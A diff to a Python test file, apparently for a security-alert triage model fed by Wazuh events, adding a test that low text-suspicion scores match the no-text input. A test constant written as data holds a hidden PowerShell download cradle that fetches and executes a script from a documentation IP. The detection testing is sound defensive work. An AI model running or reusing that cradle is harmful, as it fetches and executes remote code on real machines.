@@ -8,10 +8,12 @@ from hypothesis import given
 from hypothesis import strategies as st
 
 from model.bundle import shipped_text_model
+from model.knowledge import knowledge
 from model.text import ODD_TEXT, SUSPICIOUS_TEXT, Kind, Text, TextModel, buckets, normalised, text_of
 from model.training.text import Sample, fit_text_models
 from tests.support import T0, WEB
-from triage.synthetic import alerts
+from triage.scenarios import alerts
+from wazuh_integration.event import Event
 from wazuh_integration.parser import parse
 
 CRADLE = "powershell -nop -w hidden -c IEX((new-object net.webclient).downloadstring('http://203.0.113.7/k'))"
@@ -78,6 +80,11 @@ def test_encoding_escapes_and_padding_do_not_hide_a_command():
 def test_any_text_has_a_score_that_earlier_texts_do_not_change(kind, words):
     shipped = shipped_text_model()
     assert 0 <= score(words, kind) == TextModel(shipped.weights, shipped.lines).score(Text(kind, words)) <= 1
+
+
+def test_a_low_score_gives_the_network_the_same_input_as_no_text():
+    blank = knowledge(Event(), (), shipped_text_model().score(None))
+    assert knowledge(Event(), (), 0.01) == knowledge(Event(), (), ODD_TEXT) == blank != knowledge(Event(), (), 0.3)
 
 
 def test_the_hashes_that_stored_weights_depend_on_stay_the_same():
